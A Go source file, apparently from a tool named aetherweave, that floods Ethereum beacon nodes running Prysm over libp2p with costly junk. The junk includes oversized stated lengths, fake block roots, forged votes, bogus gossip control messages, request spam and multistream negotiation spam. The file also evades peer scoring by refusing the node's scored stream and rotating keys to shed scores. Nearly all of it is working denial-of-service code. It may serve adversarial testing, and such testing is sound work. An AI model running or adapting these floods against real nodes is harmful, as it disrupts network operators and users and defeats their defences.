package siege

import (
	"context"
	"encoding/binary"
	"io"
	"math/rand/v2"
	"slices"
	"time"

	"github.com/OffchainLabs/prysm/v6/beacon-chain/p2p"
	"github.com/OffchainLabs/prysm/v6/config/params"
	"github.com/OffchainLabs/prysm/v6/consensus-types/primitives"
	ethpb "github.com/OffchainLabs/prysm/v6/proto/prysm/v1alpha1"
	pubsub "github.com/libp2p/go-libp2p-pubsub"
	"github.com/libp2p/go-libp2p/core/network"
	"github.com/libp2p/go-libp2p/core/peer"

	"github.com/aetherweave/aetherweave/internal/foundation/base/wait"
)

// Flood is a kind of input that costs a node much more than it costs the sender.
type Flood uint8

// The floods.
const (
	// StatedLengths are gossip messages that state a large length and have no body.
	StatedLengths Flood = iota
	// MadeUpRoots are aggregates for blocks that do not exist.
	MadeUpRoots
	// EmptyTransactions are blocks with as many transactions as decode.
	EmptyTransactions
	// AffordableBlocks are junk blocks that are each just cheap enough for a node's budget.
	AffordableBlocks
	// ForgedVotes are aggregates for the real head, under wrong signatures.
	ForgedVotes
	// ControlMessages are announcements of messages that do not exist, and subscriptions.
	ControlMessages
	// Requests ask for all the blocks that a peer may, and state large lengths.
	Requests
	// Negotiations propose protocols that the node does not speak.
	Negotiations
	floods
)

// EveryFlood returns every kind of flood.
func EveryFlood() (all []Flood) {
	for kind := range floods {
		all = append(all, kind)
	}
	return all
}

const (
	// floodRate is what all keys send together, in bytes a second: 10 Mbit/s.
	floodRate = 10_000_000 / 8
	maxBurst  = 1 << 20
	// floodTurn is how long a key keeps to one kind of flood.
	floodTurn = 20 * time.Second

	// During a flood, one key in unscoredShare refuses the node's gossip stream, and one in shortLivedShare leaves soon
	// after it has come.
	unscoredShare, shortLivedShare = 10, 7
	// keyLife and shortKeyLife are about how long a flooding key lasts before it is replaced, which sheds its score.
	keyLife, shortKeyLife = 90 * time.Second, 10 * time.Second
)

// currentFlood returns the flood that the key is to send to a node, or false if it is to send none.
func (k *stranger) currentFlood(node peer.ID) (Flood, bool) {
	tactics := k.tactics()
	targeted := slices.ContainsFunc(tactics.Flooded, func(target int) bool { return k.siege.Nodes[target].ID == node })
	if !targeted || len(tactics.Floods) == 0 {
		return 0, false
	}
	turn := int(time.Since(k.siege.Genesis) / floodTurn)
	return tactics.Floods[(k.index+max(turn, 0))%len(tactics.Floods)], true
}

// keepFlooding floods a node over one link until ctx ends. All links share the siege's bandwidth.
func (k *stranger) keepFlooding(ctx context.Context, node peer.ID, l *link) {
	for ctx.Err() == nil {
		kind, flooding := k.currentFlood(node)
		switch {
		case !flooding:
			wait.For(ctx, retrySoon)
		case kind == Requests:
			k.floodRequests(ctx, node)
			wait.For(ctx, requestPause)
		case kind == Negotiations:
			k.floodNegotiation(ctx, node)
			wait.For(ctx, requestPause)
		default:
			if frame, due := k.siege.nextJunk(ctx, kind); due && l.writeWhole(frame) != nil {
				return
			}
		}
	}
}

// nextJunk returns a frame once the bandwidth allows it to be sent. Only one link at a time builds its frame, because a
// frame takes megabytes, and hundreds of links wait for the bandwidth.
func (s *Siege) nextJunk(ctx context.Context, kind Flood) (frame []byte, due bool) {
	select {
	case s.making <- struct{}{}:
		defer func() { <-s.making }()
	case <-ctx.Done():
		return nil, false
	}
	frame = s.junk(kind)
	return frame, s.pace(ctx, len(frame))
}

// pace waits until the bandwidth allows that many more bytes to be sent.
func (s *Siege) pace(ctx context.Context, bytes int) bool {
	if s.bandwidth.WaitN(ctx, bytes) != nil {
		return false
	}
	s.flooded.Add(uint64(bytes))
	return true
}

// floodUnscored gossips to a node without taking the node's own stream, which is what gives a peer a score.
func (k *stranger) floodUnscored(ctx context.Context, node peer.ID) {
	out, err := k.NewStream(ctx, node, pubsub.GossipSubID_v11)
	if err != nil {
		return
	}
	defer context.AfterFunc(ctx, func() { _ = out.Reset() })()
	l := newLink(out)
	l.send(everySubscription(k.siege.scout.latest.Load().digest))
	k.keepFlooding(ctx, node, l)
}

// requestPause is the wait between a key's requests. Prysm accepts five requests a second from a peer.
const requestPause = 500 * time.Millisecond

func (k *stranger) floodRequests(ctx context.Context, node peer.ID) {
	const count = 64
	blocks := &ethpb.BeaconBlocksByRangeRequest{StartSlot: k.siege.now().FlooredSubSlot(primitives.Slot(count)), Count: count, Step: 1}
	k.request(ctx, node, p2p.RPCBlocksByRangeTopicV2, func(stream network.Stream) { _, _ = codec.EncodeWithMaxLength(stream, blocks) })
	k.request(ctx, node, p2p.RPCPingTopicV1, func(stream network.Stream) {
		_, _ = stream.Write(binary.AppendUvarint(nil, params.BeaconConfig().MaxPayloadSize))
	})
}

func (k *stranger) request(ctx context.Context, node peer.ID, topic string, write func(network.Stream)) {
	stream, err := k.NewStream(ctx, node, protocolOf(topic))
	if err != nil {
		return
	}
	defer func() { _ = stream.Reset() }()
	_ = stream.SetDeadline(time.Now().Add(statusTimeout))
	write(stream)
	_, _ = io.Copy(io.Discard, stream)
}

func (k *stranger) floodNegotiation(ctx context.Context, node peer.ID) {
	const header, proposal = "\x13/multistream/1.0.0\n", "\x03/x\n"
	proposals := append([]byte(header), slices.Repeat([]byte(proposal), 16<<10)...)
	if !k.siege.pace(ctx, len(proposals)) {
		return
	}
	stream, err := k.Network().NewStream(ctx, node)
	if err != nil {
		return
	}
	defer func() { _ = stream.Reset() }()
	_ = stream.SetDeadline(time.Now().Add(statusTimeout))
	go func() { _, _ = stream.Write(proposals) }()
	_, _ = io.CopyN(io.Discard, stream, int64(len(proposals)))
}

// awaitReplacement returns when the key's lifetime has passed during a flood, or when ctx ends.
func (k *stranger) awaitReplacement(ctx context.Context) {
	life := keyLife
	if k.index%shortLivedShare == 0 || k.tactics().ShortLived || len(k.tactics().Floods) == 0 {
		life = shortKeyLife
	}
	for wait.For(ctx, life/2+rand.N(life)) {
		if len(k.tactics().Floods) > 0 {
			return
		}
	}
}
